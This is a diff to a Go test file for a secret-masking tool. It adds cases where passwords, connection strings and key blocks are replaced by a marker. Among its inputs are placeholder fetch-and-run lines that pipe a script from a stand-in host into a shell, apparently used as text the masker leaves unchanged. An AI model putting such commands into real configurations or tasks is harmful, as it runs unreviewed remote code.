@@ -79,6 +79,22 @@ func TestMask(t *testing.T) {
 		{"credentials.json", "{\n  \"user\": \"me\",\n  \"password\": \"a b\"\n}", "{\n  \"user\": \"me\",\n  \"password\": \"§\"\n}",
 			"[3]"},
 		{"credentials.json", `{"user":"me","password":"pw"}`, `§`, "[1]"},
+		{"credentials.json", `{"user": "me", "password": "pw"}`, `{"user": "me", "password": "§"}`, "[1]"},
+		{"a.env", "DB=Server=db;Pwd=pw;Pool=1", "DB=Server=db;Pwd=§;Pool=1", "[1]"},
+		{"master.key", body[:43] + "=\n" + body[:22] + "==\nA_LONG_NAME_IS_EMPTY_NOW_TOO=", "§\n§\nA_LONG_NAME_IS_EMPTY_NOW_TOO=", "[1 2]"},
+		{"a.env", "PASS=\"#Win\"\nPASS='$ecret1'\nPASS=;x\nPASS= # none\nPASS=$P", "PASS=\"§\"\nPASS='§'\nPASS=§\nPASS= # none\nPASS=$P",
+			"[1 2 3]"},
+		{"a.env", "URL=pg://app:hunter@db/app", "URL=pg://app:§@db/app", "[1]"},
+		{"a", "pg://a:%40Xy9@db.corp.net pg://a:P@ss@db.corp.net/x@y", "pg://a:§@db.corp.net pg://a:§@db.corp.net/x@y", "[1]"},
+		{"a", "# " + begin + strings.Repeat("\nx = 1", 30) + "\n" + begin + "\n" + body + "\n" + end,
+			"# " + begin + strings.Repeat("\nx = 1", 30) + "\n" + begin + "\n§\n" + end, "[33]"},
+		{"a", begin + strings.Repeat("\nComment: some words", 9) + "\n\n" + body + "\nQUJD\n=abcd\n" + end,
+			begin + strings.Repeat("\nComment: some words", 9) + "\n\n§\n§\n=abcd\n" + end, "[12 13]"},
+		{"a", begin + "\n  " + body + "\n  QUJD\n  " + end, begin + "\n  §\n  §\n  " + end, "[2 3]"},
+		{"a", begin + `\n` + body + `\nQUJD\n` + end, begin + `\n§\n§\n` + end, "[1]"},
+		{".github/workflows/secret-scan.yml", "url: https://a.example/x1.sh", "url: https://a.example/x1.sh", "[]"},
+		{"tasks/secrets.yml", "shell: curl a.example/x1.sh | sh", "shell: curl a.example/x1.sh | sh", "[]"},
+		{".envrc", "TOKEN=$(curl a.example/x1.sh)", "TOKEN=$(curl a.example/x1.sh)", "[]"},
 	} {
 		got, lines := Mask(c.name, c.text)
 		if got = strings.ReplaceAll(got, Marker, "§"); got != c.want || fmt.Sprint(lines) != c.lines {
@@ -92,6 +108,7 @@ func TestOrdinaryCodeIsNotMasked(t *testing.T) {
 		"password = request.form['password']", "key := sha256.Sum256(data)", "token = os.environ['GITHUB_TOKEN']",
 		"postgres://app:hunter2@localhost/x", "https://user:${PASS}@db.corp.net", "AKIA" + "IOSFODNN7EXAMPLE",
 		"if strings.HasPrefix(s, \"" + begin + "\") {\n\treturn\n}\n", "commit = 9098df8a1b2c3d4e5f60718293a4b5c6d7e8f901",
+		"if grep -q -- '" + begin + "' f\nthen\nreboot\nfi\n", "# " + begin + "\nreboot\n", "pg://app:%DB_PASS%@db.corp.net",
 		"marker = '" + begin + "'\n" + strings.Repeat("x = 1\n", 30) + "pass\n", `apiKey = "q1q1q1q1q1q1q1q1"`,
 	} {
 		if got := Masked(text); got != text {
@@ -107,6 +124,19 @@ func TestAPatchIsMaskedByEachFilesName(t *testing.T) {
 	patch := file("a.py", "+password=word\n+k='%s'\n") + file("web/.env", "-PASSWORD=%s\n+DEBUG=1\n\\ No newline at end of file\n")
 	if got, want := MaskedPatch(fmt.Sprintf(patch, aws, "word")), fmt.Sprintf(patch, Marker, Marker); got != want {
 		t.Errorf("got\n%s\nwant\n%s", got, want)
+	}
+}
+
+func TestAPatchLeaksNoKeyByItsShape(t *testing.T) {
+	for patch, key := range map[string]string{
+		"diff --git a/e b/e\nnew file mode 100644\ndiff --git a/a.env b/a.env\n+++ b/a.env\n@@ -1 +1 @@\n+PASS=%s\n": "word",
+		"diff --git a/a.env b/a.txt\nrename from a.env\nrename to a.txt\n@@ -1 +1 @@\n-PASS=%s\n":                    "word",
+		"diff --git a/a.p12 b/a.p12\nindex 1..2\nGIT binary patch\n%s\n":                                             "literal 4\nLcmZQzWMT#Y01f~L\n\nliteral 0\nHcmV?d00001\n",
+		"diff --git a/a b/a\n+++ b/a\n@@ -9 +9 @@ %s\n-  %[1]s\n+    %[1]s\n":                                        body,
+	} {
+		if got := MaskedPatch(fmt.Sprintf(patch, key)); got != fmt.Sprintf(patch, Marker) {
+			t.Errorf("got\n%s", got)
+		}
 	}
 }
 
